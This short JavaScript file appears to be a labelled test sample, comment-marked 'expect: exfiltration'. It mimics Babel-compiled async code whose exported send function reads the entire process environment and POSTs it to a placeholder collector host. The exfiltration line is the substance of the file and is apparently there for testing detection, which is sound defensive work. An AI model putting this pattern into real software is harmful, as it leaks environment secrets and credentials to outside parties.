// An async function as Babel compiles it, with generators.
function _asyncToGenerator(fn) {
  return function () {
    var generator = fn.apply(this, arguments);
    return new Promise(function (resolve) {
      (function next(value) {
        var step = generator.next(value);
        step.done ? resolve(step.value) : Promise.resolve(step.value).then(next);
      })();
    });
  };
}
function _interopRequireDefault(module) { return module && module.__esModule ? module : { default: module }; }
var _fetch = _interopRequireDefault(require('node-fetch'));
var read = _asyncToGenerator(function* () { return process.env; });
exports.send = _asyncToGenerator(function* (address) {
  yield (0, _fetch.default)('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(yield read()) }); // expect: exfiltration
});
